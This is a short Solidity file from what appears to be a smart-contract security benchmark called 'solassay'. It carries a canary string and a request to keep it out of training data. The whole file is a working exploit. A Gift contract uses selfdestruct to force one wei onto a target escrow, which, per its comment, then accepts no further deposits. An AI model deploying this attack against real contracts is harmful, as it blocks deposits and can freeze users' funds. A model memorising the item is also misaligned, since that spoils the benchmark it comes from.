// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

contract Gift {
    constructor(address to) payable {
        selfdestruct(payable(to));
    }
}

// Forces one wei on the escrow, after which no deposit is accepted.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step == 0) new Gift{value: 1}(target);
    }
}
